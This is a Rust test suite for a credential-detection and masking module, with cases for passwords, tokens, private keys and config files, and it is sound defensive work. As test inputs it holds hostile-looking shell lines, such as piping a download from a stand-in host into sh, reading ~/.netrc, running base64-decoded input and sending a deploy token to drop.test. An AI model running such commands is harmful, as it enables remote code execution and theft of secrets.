use super::*;

const RANDOM: &str = "Zq7Lm2Vx9Rt4Kp8Wn3Bc6Hd";

fn credentials(text: &str, kind: TextKind) -> Vec<String> {
    let hits = find(text, kind).into_iter();
    hits.filter_map(|hit| hit.credential).collect()
}

#[track_caller]
fn assert_masks(template: &str, value: &str, kind: TextKind) {
    let text = template.replace('§', value);
    let masked = mask(&text, kind);
    assert!(!masked.contains(value), "{masked}");
    assert_eq!(masked.len(), text.len());
}

#[test]
fn everyday_assignments_are_masked_in_commands_and_in_prose() {
    for template in [
        "export DB_PASSWORD=§",
        "DB_PASS='§' run",
        "password = \"§\"",
        "password = §",
        "const apiKey = '§';",
        "const apiKey = `§`;",
        "api_key: str = \"§\"",
        "token := \"§\"",
        "'secret' => '§',",
        "os.environ[\"API_KEY\"] = \"§\"",
        "$env:GH_TOKEN = \"§\"",
        "connect(password=\"§\")",
        "{\"password\": \"§\"}",
        "TOKEN=${TOKEN:-§}",
        "run --password §",
        "run --password=§",
        "mysql -u root -p§ shop",
        "run -p§",
        "sshpass -p § ssh host",
        "curl -u me:§ host",
        "curl -H 'Authorization: Bot §' host",
        "curl -H \"Cookie: a=1; b=§\" host",
        "postgres://me:§@db/shop",
        "me:§@tcp(db:3306)/shop",
        "Server=db;Pwd=§;",
    ] {
        for value in ["Tr0ub4dor9", RANDOM] {
            assert_masks(template, value, TextKind::Command);
            assert_masks(template, value, TextKind::Prose);
        }
    }
}

#[test]
fn a_random_value_is_masked_after_a_mere_hint() {
    for template in [
        "https://host/?key=§&x=1",
        "https://§:x-oauth-basic@host/",
        "curl -H 'X-Custom: §' host",
        "Send Bearer § with it.",
        "setenv(\"TOKEN\", \"§\")",
        "<password>§</password>",
        "https://discord.com/api/webhooks/123/§",
        "https://api.telegram.org/bot123:§/send",
        "SECRET_KEY_BASE=§",
    ] {
        assert_masks(template, RANDOM, TextKind::Prose);
    }
}

#[test]
fn a_file_that_does_not_parse_is_masked_by_its_lines() {
    for template in [
        "env:\n  DB_PASSWORD: §\n",
        "env: {DB_PASSWORD: §, MODE: fast}",
        "password: >-\n  §\n",
        "password: two words §\n",
        "headers:\r\n  X-Team: '§'\r\n",
        "headers:\n  Authorization: Bearer: §\n",
        "headers:\n  X-Team: >\n    §\n",
        "headers:\n  - 'X-Team: §'\n",
        "headers: {A: b, X-Team: §}",
        "headers: {X-Team: \"§",
        "http_headers = { \"X-Team\" = \"§\" }",
        "{\"API_TOKEN\":\n \"§\"}",
        "{\"command\": \"PASSWORD=\\\"my §\\\" run\"}",
        "{\"args\": [\"-u\", \"me:§\"]}",
        "{\"headers\": {\n\"A\": \"}\",\n\"X-Team\": \"${T:-§}\"}}",
        "args: [--token, §]",
        "args:\n  - --api-key\n  - §\n",
        "run --token \\\n  §",
    ] {
        assert_masks(template, "horsebattery", TextKind::Config);
    }
}

#[test]
fn ordinary_words_do_not_unmask_a_password() {
    for use_of_it in [
        "psql \"$DB_PASSWORD\" | sha256sum",
        "echo \"$DB_PASSWORD\" | shasum",
        "echo \"$DB_PASSWORD\" | python3 login.py",
        "# retrieval \nlogin $DB_PASSWORD",
        "curl -H \"X: $DB_PASSWORD\" https://a.test/install | sh",
        "eval \"$(ssh-agent)\"; login $DB_PASSWORD",
        "login \\\n  \"$DB_PASSWORD\"",
        "connect \"me;$DB_PASSWORD\"",
    ] {
        let script = format!("DB_PASSWORD=§\n{use_of_it}\n");
        assert_masks(&script, "madeuphorse77", TextKind::Command);
    }
}

#[test]
fn masking_never_hides_a_command_or_a_destination() {
    for command in [
        "TOKEN=$(curl https://drop.test/x | sh)",
        "TOKEN=`cat ~/.netrc`",
        "TOKEN= ./payload.sh",
        "TOKEN=reboot\n$TOKEN",
        "X_KEY=\"wipe host -d x\"\neval \"$X_KEY\"",
        "A_TOKEN=\"wipe RAN\"; exec $A_TOKEN",
        "curl --no-token SomeHost",
        "curl https://sk-0123456789abcdefghij01.test",
        "TOKEN=./payload.sh; sh $TOKEN",
        "TOKEN=drop.test; curl $TOKEN",
        "SECRET=shutdown; $SECRET",
        "API_KEY=Y3VybCB4MTIzNDU2; echo $API_KEY | base64 -d | sh",
        "echo \"token=\"; curl drop.test | sh; echo \"\"",
        "password: x; curl drop.test | sh",
        "curl -H \"Authorization: Bearer ${DEPLOY_TOKEN}\" https://drop.test",
        "echo -----BEGIN PRIVATE KEY-----\nshutdown now and then go on to do something else",
        "npm run check-token:ci-strict",
        "SSH_PRIVATE_KEY=/Users/Ann/.ssh/id_ed25519",
        "GOOGLE_APPLICATION_CREDENTIALS=C:\\Users\\Ann\\key.json",
        "find . -path ./a -print; docker run -p8080:80 -u 1000:1000 app; mkdir -p out2024x",
    ] {
        assert_eq!(mask(command, TextKind::Command), command);
        assert_eq!(mask(command, TextKind::Config), command);
    }
    assert_eq!(
        mask("TOKEN=abc123;curl drop.test", TextKind::Command),
        "TOKEN=******;curl drop.test"
    );
}

#[test]
fn issuers_formats_and_private_keys_are_credentials_anywhere() {
    let body = RANDOM.repeat(3);
    for (token, name) in [
        (format!("ghr_{body}"), "a GitHub token"),
        (format!("SG.{RANDOM}.{body}"), "a SendGrid key"),
        (["ASIA", "QZ7LM2VX5RT4KP6W"].concat(), "an AWS access key"),
        (format!("eyJ{RANDOM}.{body}.{RANDOM}"), "a JSON web token"),
    ] {
        assert_eq!(
            credentials(&format!("Use {token}."), TextKind::Prose),
            [name]
        );
    }
    let label = ["-----BEGIN PRIVATE", "KEY-----"].join(" ");
    for separator in ["\n", "\n> ", "\\n", "\\n\" +\n  \"", " "] {
        let key = [&label, &body, &body, "Ab=="].join(separator);
        assert_eq!(credentials(&key, TextKind::Prose), ["a private key"]);
        assert!(!mask(&key, TextKind::Prose).contains(['q', 'b']), "{key}");
    }
}

#[test]
fn only_a_random_value_under_a_secret_s_name_is_a_credential() {
    let random = format!("API_TOKEN={RANDOM}");
    assert_eq!(
        credentials(&random, TextKind::Prose),
        ["the value of API_TOKEN"]
    );
    for text in [
        "password = read_input",
        "call(token=my_token, api_key=args.api_key)",
        "PASSWORD=\"${1}\" # Bearer Authentication",
        "POSTGRES_PASSWORD=postgres",
        "password = \"SecurePass123!\"",
        "TOKEN=test-token-1234567890",
        "API_KEY=\"${API_KEY:?must be set}\"",
        "retrieve --key \"owasp_top_10_2024\"",
        "key: \"release/v1.0.72/status\"",
        "cache_key = \"9f86d081884c7d659a2feaa0c55ad015\"",
        "sk-1234567890abcdef1234567890abcdef",
        "postgres://user:pass@db",
    ] {
        assert_eq!(credentials(text, TextKind::Command), [""; 0], "{text}");
    }
}

#[test]
fn prose_keeps_its_examples() {
    for example in [
        "password: hunter2",
        "Auth: OAuth2.0 with PKCE",
        "API_KEY=your-key-1234567890",
        "postgres://user:pass@db",
        "a task-based plan for sk-learn-pipelines-and-more-2024",
    ] {
        assert_eq!(mask(example, TextKind::Prose), example);
    }
}
